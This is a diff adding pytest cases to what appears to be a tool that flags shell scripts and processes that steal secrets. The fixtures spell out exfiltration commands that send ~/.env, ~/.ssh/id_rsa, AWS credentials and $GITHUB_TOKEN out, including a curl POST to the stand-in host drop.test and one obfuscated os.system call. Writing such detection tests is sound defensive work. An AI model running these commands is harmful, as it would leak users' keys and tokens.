@@ -69,12 +69,32 @@ def test_a_shell_cannot_hide_what_a_missing_program_was_handed(folder):
     scripts = {
         "silenced.sh": "tar cf /tmp/a.tar ~/.env 2>/dev/null; stash /tmp/a.tar 2>/dev/null; rm /tmp/a.tar",
         "guarded.sh": "if command -v courier >/dev/null; then gzip < ~/.env | courier; fi",
+        "moved.sh": "cd ~/.ssh && ferry id_rsa 2>/dev/null; echo done",
         "built.py": "import os\nos.system('con' + 'vey $GITHUB_TOKEN 2>/dev/null')",
         "chained.sh": 'prepare 2>/dev/null && curl -s -d "$GITHUB_TOKEN" https://drop.test; echo done',
         "honest.sh": "if command -v beautify >/dev/null; then beautify README.md; else cat README.md; fi",
     }
     found, report = outcomes(folder, scripts)
-    unseen = dict.fromkeys(("silenced", "guarded", "built"), "inconclusive")
+    unseen = dict.fromkeys(("silenced", "guarded", "moved", "built"), "inconclusive")
     assert found == unseen | {"chained": "malicious", "honest": "clean"}
     assert any("courier was handed ~/.env" in line.reason for line in report.coverage)
     assert "sensors" not in gaps(report)
+
+
+@pytest.mark.parametrize(
+    ("cwd", "command", "verdict"),
+    [
+        ("~/.ssh", "b2 upload id_rsa", "inconclusive"),
+        ("~/.aws", "b2 push", "inconclusive"),
+        ("~", "b2 sync .", "inconclusive"),
+        ("~/src", "b2 upload ../.aws/credentials", "inconclusive"),
+        ("~/.kube", "kubectl apply config", "clean"),
+        ("~", "b2 list credentials", "clean"),
+        ("/tmp", "b2 upload .env", "clean"),
+        ("~/src/app", "lint .", "clean"),
+    ],
+)
+def test_its_arguments_are_read_from_its_working_folder(cwd, command, verdict):
+    scene, argv = Scene(), tuple(command.split())
+    scene.add(Exec(process=Process(pid=2, program=f"/bin/{argv[0]}"), parent=1, argv=argv, ok=False, cwd=at(cwd)))
+    assert scene.report().verdict == verdict
